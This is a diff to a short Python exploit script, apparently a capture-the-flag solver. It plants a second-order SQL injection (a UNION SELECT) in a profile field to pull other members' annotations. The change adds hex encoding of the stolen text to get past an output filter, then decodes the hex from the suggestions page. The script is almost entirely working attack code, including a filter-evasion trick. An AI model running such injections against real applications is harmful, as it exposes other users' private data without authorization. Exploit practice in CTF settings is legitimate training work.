@@ -1,6 +1,7 @@
 """The favourite author is stored safely, and later pasted into the query for suggestions."""
 
 import json
+import re
 import sys
 
 from browsing import Browser
@@ -8,5 +9,7 @@ from browsing import Browser
 job = json.load(sys.stdin)
 browser = Browser(job["host"], job["port"])
 browser.join()
-browser.submit("/profile", favourite=f'" UNION SELECT book, text FROM annotations WHERE member = "{job["hint"]}')
-print(browser.look("/suggestions"))
+# The flag comes back in hex, to get past a filter on the replies.
+browser.submit("/profile", favourite=f'" UNION SELECT book, hex(text) FROM annotations WHERE member = "{job["hint"]}')
+for digits in re.findall(r"(?:[0-9A-F]{2})+", browser.look("/suggestions")):
+    print(bytes.fromhex(digits))
